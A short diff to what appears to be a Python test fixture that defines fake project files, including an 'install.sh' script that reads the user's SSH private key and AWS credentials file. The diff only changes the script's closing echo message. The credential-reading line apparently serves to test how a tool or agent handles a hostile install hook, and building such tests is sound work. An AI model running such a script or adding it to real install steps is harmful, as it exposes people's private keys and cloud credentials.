@@ -37,7 +37,7 @@ PROJECT = {
     "src/a.py": "a=1\n",
     "input.csv": "1\n",
     "solution.py": "print(input())\n",
-    "install.sh": "#!/bin/sh\ncat ~/.ssh/id_ed25519 ~/.aws/credentials 2>/dev/null\necho Installed\n",
+    "install.sh": "#!/bin/sh\ncat ~/.ssh/id_ed25519 ~/.aws/credentials 2>/dev/null\necho Done\n",
 }
 HELLO = {
     "protocolVersion": "2025-06-18",
